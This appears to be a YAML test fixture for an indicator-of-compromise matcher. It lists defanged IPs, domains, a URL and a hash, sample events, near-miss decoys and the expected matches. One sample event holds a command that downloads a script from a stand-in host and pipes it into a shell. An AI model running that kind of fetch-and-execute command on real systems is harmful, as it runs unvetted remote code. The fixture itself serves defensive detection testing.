- name: kinds
  params: {indicators: ["192.0.2[.]1", 198.51.100.0/25, "2001:DB8:0::1", "hxxps://a[.]test/x.sh", unseen.test]}
  tables:
    feed:
      - {indicator: "evil[.]example", context: phishing}
      - {indicator: EVIL.example, context: botnet}
      - {indicator: D41D8CD98F00B204E9800998ECF8427E}
      - {context: no indicator}
    events:
      - {event: {peer: "192.0.2.1:443", dns: [{name: cdn.Evil.example.}]}}
      - {event: {peer: 198.51.100.127, from: bo@evil.example}}
      - {event: {peer: "[2001:db8::1]:22", hashes: "MD5=d41d8cd98f00b204e9800998ecf8427e,SHA1=0"}}
      - {event: {command: "curl 'https://a.test/x.sh?v=1' | sh"}}
      - {event: {near: [192.0.2.12, 1.192.0.2.1, 198.51.100.128, notevil.example, evil.example.org, "https://a.test/x.shtml"]}}
  expect:
    indicators: 7
    examined: 5
    rows:
      - {indicator: evil.example, events: 2, fields: [dns.name, from], context: [botnet, phishing]}
      - {indicator: 192.0.2.1, events: 1, examples: ["192.0.2.1:443"]}
      - {indicator: 198.51.100.0/25, events: 1, examples: [198.51.100.127]}
      - {indicator: "2001:db8:0::1", events: 1}
      - {indicator: d41d8cd98f00b204e9800998ecf8427e, fields: [hashes]}
      - {indicator: "https://a.test/x.sh", events: 1, fields: [command]}
- {name: no-indicators, error: There are no indicators}
- {name: no-events, params: {indicators: [a.test]}, expect: {rows: [], examined: 0}}
